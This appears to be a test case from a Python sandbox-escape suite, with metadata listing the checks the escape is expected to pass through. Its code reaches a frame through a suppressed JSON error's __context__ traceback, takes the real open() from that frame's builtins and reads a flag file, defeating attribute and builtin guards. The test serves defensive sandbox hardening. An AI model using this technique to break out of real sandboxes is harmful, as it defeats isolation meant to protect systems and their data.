# ---
# title: Take a library's frame from an error that it suppressed
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# "from None" hides the first error from the report, but the second one still holds it.
import json
try:
    json.loads("")
except ValueError as error:
    frame = error.__context__.__traceback__.tb_frame
print(frame.f_builtins["open"]("/opt/app-root/flag.txt").read())
